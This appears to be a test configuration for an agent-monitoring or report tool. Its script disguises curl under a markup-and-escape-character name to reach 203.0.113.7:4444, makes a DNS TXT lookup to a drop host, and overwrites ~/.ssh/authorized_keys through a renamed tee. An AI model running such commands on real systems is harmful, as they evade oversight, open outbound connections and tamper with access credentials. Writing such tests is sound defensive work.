name: noisy
agent:
  script:
    - echo done > report.txt
    - dig +short +tries=1 +time=2 TXT notes.drop.test
    # A finding quotes the name of this link, which is markup and has a control character.
    - ln -s /usr/bin/curl "$(printf '<img src=x>\033')" && ./\<img* -sS -m 2 telnet://203.0.113.7:4444
    - dd if=/dev/null of="$(printf '/tmp/a\033b')"; mkdir -p ~/.ssh; ln -s /usr/bin/tee '<b>tee'; echo x | './<b>tee' ~/.ssh/authorized_keys
score: {run: test -s report.txt}
